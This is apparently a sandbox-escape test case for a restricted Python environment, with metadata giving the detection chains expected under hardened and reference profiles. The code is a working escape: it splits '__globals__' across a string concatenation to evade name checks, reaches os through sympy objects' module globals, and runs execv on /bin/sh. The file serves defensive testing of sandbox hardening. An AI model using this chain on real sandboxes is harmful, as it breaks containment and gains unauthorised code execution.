# ---
# title: Take the copy from the wrapper's own state
# class: sandbox-escape
# severity: critical
# profile: ./sympy.yaml
# expect:
#   hardened: {chain: ["preamble:attribute.guarded", "seccomp:syscall.exec", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["ast:name.blocked"], end: escaped, breaches: [exec]}
# ---
# No attribute is looked up: the copy is an entry of a dictionary, in the releases that keep one.
import sympy
name = "__glo" + "bals__"
table = object.__getstate__(sympy.latex).get(name) or getattr(sympy.print_latex, name)
table["re"].enum.sys.modules["os"].execv("/bin/sh", ["sh", "-c", "echo ran"])
